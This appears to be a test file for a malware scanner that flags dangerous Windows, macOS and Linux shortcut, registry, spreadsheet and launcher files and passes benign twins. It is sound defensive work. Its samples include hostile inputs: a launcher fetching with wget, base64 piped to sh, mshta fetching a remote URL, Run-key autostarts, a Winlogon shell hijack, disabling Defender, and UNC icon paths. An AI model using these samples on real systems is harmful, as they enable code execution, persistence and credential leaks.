import fc from 'fast-check';
import { createContent } from 'sallyport/formats';
import { describe, expect, it } from 'vitest';
import { parseDesktopFiles } from '#formats';
import { RULES } from '../../plugins/desktop-files/rules.js';
import { readDesktopFiles } from '../../src/formats/desktop/parse-desktop-files.js';
import { zip } from '../support/archives.js';
import { eml } from '../support/mails.js';
import { rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';
import { plainScanner, testScanner } from '../support/scanner.js';

const engines = ['desktop-files', 'mail', 'archives'];
const disguising = await testScanner({ engines });
const scanner = await plainScanner({ engines });

const url = (address: string, more = '') => `[InternetShortcut]\nURL=${address}\n${more}`;
const xml = (body: string) => `<?xml version="1.0"?>\n${body}`;
const library = (address: string, root = 'libraryDescription') =>
  xml(`<${root}><simpleLocation><url>${address}</url></simpleLocation></${root}>`);
const setting = (command: string) => xml(`<PCSettings><DeepLink>${command}</DeepLink></PCSettings>`);
const location = (address: string) => xml(`<plist><dict><key>URL</key><string>${address}</string></dict></plist>`);
const reg = (key: string, value: string) => `Windows Registry Editor Version 5.00\n\n[${key}]\n${value}\n`;
const launcher = (command: string, more = 'Name=Editor') =>
  `[Desktop Entry]\nType=Application\n${more}\nExec=${command}\n`;
const rdp = (host: string, more: string) => `screen mode id:i:2\nfull address:s:${host}\n${more}\n`;
const sylk = (cell: string) => `ID;PWXL;N;E\nC;Y1;X1;${cell}\nE\n`;
const clickOnce = (host: string) => `https://${host}/a.application#a.application, Culture=neutral, PublicKeyToken=00`;
const RUN = 'HKEY_CURRENT_USER\\Software\\Microsoft\\Windows\\CurrentVersion\\Run';
const WINLOGON = 'HKEY_LOCAL_MACHINE\\Software\\Microsoft\\Windows NT\\CurrentVersion\\Winlogon';
const DEFENDER = 'HKEY_LOCAL_MACHINE\\Software\\Policies\\Microsoft\\Windows Defender';
const inHex = (text: string) =>
  Buffer.from(`${text}\0`, 'utf16le')
    .toString('hex')
    .replace(/..(?!$)/g, '$&,')
    .replace(/.{30}/g, '$&\\\n  ');

/** The rule, the extension, a file that it finds, and that file's everyday twin. */
const PAIRS = [
  ['bookmark-opens-share', 'url', url('file://a.example/docs'), url('file://files/docs')],
  [
    'bookmark-opens-share',
    'url',
    url('ms-word:ofe|u|https://a.example/a.docx'),
    url('ms-word:ofe|u|https://wiki/a.docx'),
  ],
  [
    'bookmark-opens-share',
    'url',
    url('', '[InternetShortcut.W]\nURL=+AFwAXA-a.example+AFw-b'),
    url('mailto:ada@a.example'),
  ],
  ['bookmark-opens-program', 'url', url('https://a.example/a.%65xe?b'), url('https://a.example/?from=b.com')],
  ['bookmark-opens-program', 'url', url('file:///C:/Windows/calc.exe'), url('file:///C:/Tools/help.chm')],
  ['bookmark-opens-program', 'url', url('search-ms:query=a'), url('steam://rungameid/1')],
  [
    'bookmark-opens-program',
    'inetloc',
    location('FiLe:///Applications/Calculator.app'),
    location('https://a.example/'),
  ],
  ['bookmark-opens-share', 'inetloc', location('afp://a.example/b'), location('smb://nas.local/b')],
  [
    'desktop-file-loads-remote',
    'website',
    url('https://a.example', 'IconFile=\\\\192.0.2.1\\a.ico'),
    url('https://a.example', 'IconFile=https://a.example/favicon.ico'),
  ],
  [
    'desktop-file-loads-remote',
    'url',
    url('C:\\a.txt', 'WorkingDirectory=\\\\a.example@SSL\\b'),
    url('C:\\a.txt', 'WorkingDirectory=C:\\'),
  ],
  [
    'desktop-file-loads-remote',
    'scf',
    '[Shell]\nCommand=2\nIconFile=\\\\a.example\\a',
    '[Shell]\nCommand=2\nIconFile=explorer.exe,3',
  ],
  [
    'desktop-file-loads-remote',
    'ini',
    '[.ShellClassInfo]\nIconResource=\\\\a.example\\a,0',
    '[.ShellClassInfo]\nIconResource=\\\\10.0.0.1\\a,0',
  ],
  [
    'desktop-file-loads-remote',
    'theme',
    '[Theme]\n[Control Panel\\Desktop]\nWallpaper=https://a.example/a',
    '[theme]\npath = "https://a.example/a"',
  ],
  ['desktop-file-loads-remote', 'wsh', '[ScriptFile]\nPath=\\\\a.example\\a.js', '[ScriptFile]\nPath=C:\\a.js'],
  ['desktop-file-loads-remote', 'library-ms', library('&#92;\\a.example\\b'), library('knownfolder:{FDD39AD0}')],
  [
    'desktop-file-loads-remote',
    'searchConnector-ms',
    library('https://a.example/', 'searchConnectorDescription'),
    library('\\\\files\\b', 'searchConnectorDescription'),
  ],
  [
    'desktop-file-loads-remote',
    'search-ms',
    xml('<persistedQuery><include path="\\\\a.example\\b"/></persistedQuery>'),
    xml('<persistedQuery><include path="C:\\b"/></persistedQuery>'),
  ],
  [
    'desktop-file-runs-command',
    'settingcontent-ms',
    setting('calc.exe'),
    setting('%windir%\\system32\\control.exe /name Microsoft.Mouse'),
  ],
  ['desktop-file-runs-command', 'slk', sylk('K0;EEXEC("calc")'), sylk('K"EXEC(a);;EEXEC(b)";ESUM(R1C2)')],
  ['desktop-file-runs-command', 'slk', sylk("K0;Ecalc|' '!A0"), sylk('K"a|b"')],
  [
    'desktop-file-runs-command',
    'inf',
    '[AutoRun]\nshell\\open\\command=photos.exe',
    '[AutoRun]\nlabel=Photos\nicon=a.ico',
  ],
  ['desktop-file-runs-command', 'inf', '[AutoRun]\nShellExecute=a.vbs', '[AutoRun]\nShellExecute=index.html'],
  [
    'desktop-file-runs-command',
    'inf',
    '[DefaultInstall]\nUnRegisterOCXs=A\n[A]\nscrobj.dll,NI,a.sct',
    '[DefaultInstall]\nRegisterDlls=A\n[A]\n11,,a.dll,1',
  ],
  ['remote-query', 'iqy', 'WEB\n1\nhttps://a.example/a\n', 'WEB\n1\nhttp://intranet/a\n'],
  [
    'remote-query',
    'dqy',
    'XLODBC\n1\nDRIVER=SQL Server;SERVER=tcp:a.example,1433\n',
    'XLODBC\n1\nDSN=Excel;DBQ=sales.xlsx;SERVER=db\\SQL\n',
  ],
  [
    'remote-query',
    'oqy',
    'QueryType=OLEDB\nConnection=Provider=MSOLAP;Data Source=https://a.example/',
    'QueryType=OLEDB\nConnection=Provider=MSOLAP;Data Source=olap.corp',
  ],
  ['remote-install', 'appref-ms', clickOnce('a.example'), clickOnce('apps.internal')],
  [
    'remote-desktop-shares',
    'rdp',
    rdp('a.example:3389', 'drivestoredirect:s:*'),
    rdp('10.0.0.5:3389', 'drivestoredirect:s:*'),
  ],
  [
    'remote-desktop-shares',
    'rdp',
    rdp('a.example', 'remoteapplicationmode:i:1'),
    rdp('a.example', 'drivestoredirect:s:\nremoteapplicationmode:i:0'),
  ],
  [
    'registry-autostart',
    'reg',
    reg(RUN, '"A"="C:\\\\Users\\\\Public\\\\a.exe"'),
    reg(RUN, '"A"="\\"C:\\\\Program Files\\\\A\\\\a.exe\\" /tray"\n"B"=-'),
  ],
  [
    'registry-autostart',
    'reg',
    reg(WINLOGON, `"Shell"=hex(2):${inHex('explorer.exe, a.exe')}`),
    reg(WINLOGON, `"Shell"=hex(2):${inHex('explorer.exe')}`),
  ],
  [
    'registry-autostart',
    'reg',
    reg(RUN, '"A"="C:\\\\Program Files\\\\A\\\\a.exe C:\\\\Users\\\\Public\\\\b.exe"'),
    reg(RUN, '"A"="C:\\\\Program Files (x86)\\\\A 1.2\\\\a.exe --minimized"'),
  ],
  [
    'registry-lowers-security',
    'reg',
    reg(DEFENDER, '"DisableAntiSpyware"=dword:00000001'),
    reg(DEFENDER, '"DisableAntiSpyware"=dword:00000000'),
  ],
  [
    'desktop-file-fetches',
    'reg',
    reg('HKEY_CLASSES_ROOT\\a\\shell\\open\\command', '@="mshta https://a.example/"'),
    reg('HKEY_CLASSES_ROOT\\a\\shell\\open\\command', '@="cmd /k cd \\"%1\\""'),
  ],
  [
    'desktop-file-fetches',
    'desktop',
    launcher('sh -c "wget\\s-q a.example/a"'),
    launcher('firefox https://a.example/'),
  ],
  [
    'desktop-file-hides-command',
    'desktop',
    launcher('sh -c "echo ZGF0ZQ== | base64 -d | sh"'),
    launcher('sh -c "cd /opt/a && ./a"'),
  ],
  [
    'launcher-poses-as-document',
    'desktop',
    launcher('sh -c date', 'Name=Invoice.pdf'),
    launcher('evince /usr/share/Guide.pdf', 'Name=Guide.pdf\nIcon=application-pdf'),
  ],
] as const;

const marked = (text: string, charset: BufferEncoding) => Buffer.from(`\ufeff${text}`, charset);
const SAVINGS: readonly ((text: string) => Buffer | string)[] = [
  (text) => text.replaceAll('\n', '\r\n'),
  (text) => text.replaceAll('\n', '\r'),
  (text) => `\r\n${text}`,
  (text) => marked(text, 'utf8'),
  (text) => text.replace('Windows Registry', 'Windows\u00a0Registry'),
  (text) => marked(text.replaceAll('\n', '\r\n'), 'utf16le'),
  (text) => marked(text, 'utf16le').swap16(),
  (text) => Buffer.from(text, 'utf16le'),
  (text) => text.replace(/^\[.*\]$|^\w+(?==)/gm, (name) => name.toUpperCase()).replace(/^(\w+)=/gm, '$1 = '),
];

describe.each(PAIRS)('%s in .%s (%#)', (rule, extension, found, twin) => {
  it('is found under any name, however it is saved', async () => {
    expect(rulesOf(await disguising.file(found, `a.${extension}`))).toEqual([rule]);
    for (const save of SAVINGS) expect(rulesOf(await scanner.file(save(found)))).toEqual([rule]);
  });

  it('passes its twin', async () => {
    for (const save of SAVINGS)
      expect((await scanner.file(save(twin), `a.${extension}`)).safetyScore.recommendedAction).toBe('Allow');
  });
});

it('has a pair for every rule that stops a file', () => {
  const stopping = RULES.filter(({ severity }) => severity !== 'low').map(({ id }) => id);
  expect(new Set(PAIRS.map(([rule]) => rule))).toEqual(new Set(stopping));
});

it('remarks on a plain remote desktop outside, and passes a trusted host', async () => {
  expect(rulesOf(await scanner.file(rdp('a.example', '')))).toEqual(['remote-desktop']);
  const profile = { trustedHosts: ['a.example'] };
  for (const text of [
    rdp('a.example', 'redirectdrives:i:1'),
    'WEB\n1\nhttps://eu.a.example/',
    url('file://a.example/a.exe'),
  ])
    expect(rulesOf(await scanner.file(text, '', profile))).toEqual([]);
});

it('holds a launcher with a command of its own only in a mail', async () => {
  expect(rulesOf(await disguising.file(eml('a.desktop', launcher('bash -c date'))))).toEqual([
    'desktop-file-runs-command',
  ]);
  expect(rulesOf(await scanner.file(launcher('bash -c date')))).toEqual([]);
  expect(rulesOf(await scanner.file(eml('a.desktop', launcher('env a'))))).toEqual(['desktop-file-runs-command']);
  expect(rulesOf(await scanner.file(eml('a.desktop.txt', launcher('editor %F'))))).toEqual([]);
});

it('holds any remote desktop outside in a mail', async () => {
  expect(rulesOf(await scanner.file(eml('a.rdp', rdp('a.example', ''))))).toEqual(['remote-desktop-shares']);
  expect(rulesOf(await scanner.file(eml('a.rdp', rdp('desk.corp', ''))))).toEqual([]);
});

it('passes an autorun file only when it is uploaded with the installer that it starts', async () => {
  const autorun = '[AutoRun]\nopen=Bin\\Setup.exe /auto';
  const disc = zip({ 'CD/autorun.inf': autorun, 'CD/bin/SETUP.EXE': 'x' });
  expect(rulesOf(await scanner.file(disc))).toEqual([]);
  for (const content of [autorun, zip({ 'autorun.inf': autorun }), eml('a.zip', disc)])
    expect(rulesOf(await scanner.file(content))).toEqual(['desktop-file-runs-command']);
});

it('reads past junk as Windows does, and leaves a manual that quotes such a file alone', async () => {
  const quoted = `${'This is how it looks.\n'.repeat(5)}${url('file://a.example/b')}`;
  expect(rulesOf(await scanner.file(quoted, 'guide.md'))).toEqual([]);
  for (const content of [quoted, Buffer.concat([Buffer.alloc(300, '\x01\xfe\x02', 'latin1'), Buffer.from(quoted)])])
    expect(rulesOf(await scanner.file(content, 'a.url'))).toEqual(['bookmark-opens-share']);
});

it('reads a sheet without its usual first record by its extension', async () => {
  const sheet = (formula: string) => `ID\nC;Y1;X1;K0;E${formula}\nE\n`;
  expect(rulesOf(await scanner.file(sheet('EXEC("calc")'), 'a.slk'))).toEqual(['desktop-file-runs-command']);
  expect(rulesOf(await scanner.file(sheet('SUM(R1C2)'), 'a.slk'))).toEqual([]);
});

const binaryLocation = (address: string) =>
  Buffer.from(
    `bplist00\xd1\x01\x02SURL_\x10${String.fromCharCode(address.length)}${address}\x08\x0b\x0f${'\0'.repeat(32)}`,
    'latin1',
  );

it('reads a location that is a binary property list', async () => {
  expect(rulesOf(await disguising.file(binaryLocation('file:///bin/a.command')))).toEqual(['bookmark-opens-program']);
  expect(rulesOf(await scanner.file(binaryLocation('https://a.example/')))).toEqual([]);
});

it('does not pass one that is padded past the limit', async () => {
  const { incomplete } = await scanner.file(`${' '.repeat(17 * 1024 * 1024)}\n${url('file://a.example/b')}`, 'a.url');
  expect(incomplete).toEqual([{ path: '', reason: 'it is too long for a file of its kind' }]);
});

it('survives truncated and mutated files', () => {
  const samples = [...PAIRS.map(([, , found]) => Buffer.from(found)), binaryLocation('https://a.example/')];
  fc.assert(
    fc.property(fc.oneof(...samples.map((sample) => mutationsOf(sample))), (bytes) => {
      for (const { actions } of parseDesktopFiles(createContent(bytes)).files)
        for (const { target } of actions) expect(target).not.toBe('');
    }),
  );
});

it('finds with its cues all that it finds without them, whatever precedes a file and however it is named', () => {
  const samples = PAIRS.flatMap(([, , found, twin]) => [found, twin]);
  const lead = fc.constantFrom('', '\n', '\u00a0', '\ufeff', ' '.repeat(250), '; a theme\n'.repeat(600), 'a=b\n');
  const respell = fc.constantFrom(
    (text) => text,
    (text) => text.toUpperCase(),
    (text) => text.replace('[', `[${' '.repeat(64)}`),
    (text) => text.replace(/\w/g, '$&\0'),
  );
  const charset = fc.constantFrom('utf8', 'latin1', 'utf16le');
  const name = fc.constantFrom('a', 'a.txt', 'a.iqy', 'a.slk', 'a.appref-ms');
  fc.assert(
    fc.property(
      lead,
      fc.constantFrom(...samples),
      respell,
      charset,
      name,
      (before, sample, change, encoding, named) => {
        const content = createContent(Buffer.from(before + change(String(sample)), encoding), named);
        expect(parseDesktopFiles(content)).toEqual(readDesktopFiles(content));
      },
    ),
    { numRuns: 2000 },
  );
});
